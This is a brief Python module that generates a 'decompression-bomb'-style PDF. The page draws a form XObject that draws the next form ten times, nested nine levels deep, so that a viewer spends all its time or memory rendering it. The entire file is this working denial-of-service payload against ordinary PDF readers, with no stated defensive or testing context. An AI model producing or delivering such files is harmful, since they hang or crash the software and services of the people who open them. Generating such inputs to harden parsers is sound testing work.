"""Small files that take a reader all its memory or time."""


def nested_forms(depth=9):
    """A PDF whose page draws a form that draws the next ten times, and so on."""

    def stream(entries, content):
        return f"<<{entries}/Length {len(content)}>>\nstream\n{content}\nendstream"

    form = "/Subtype/Form/BBox[0 0 99 99]"
    uses = "/Resources<</XObject<</F {} 0 R>>>>".format
    objects = [
        "<</Type/Catalog/Pages 2 0 R>>",
        "<</Type/Pages/Kids[3 0 R]/Count 1>>",
        f"<</Type/Page/Parent 2 0 R/MediaBox[0 0 99 99]/Contents 4 0 R{uses(5)}>>",
        stream("", "/F Do"),
        *(stream(form + uses(6 + level), "/F Do " * 10) for level in range(depth)),
        stream(form, "0 0 9 9 re f"),
    ]
    body = "".join(f"{n} 0 obj\n{each}\nendobj\n" for n, each in enumerate(objects, 1))
    return f"%PDF-1.4\n{body}trailer\n<</Root 1 0 R>>\n%%EOF".encode()
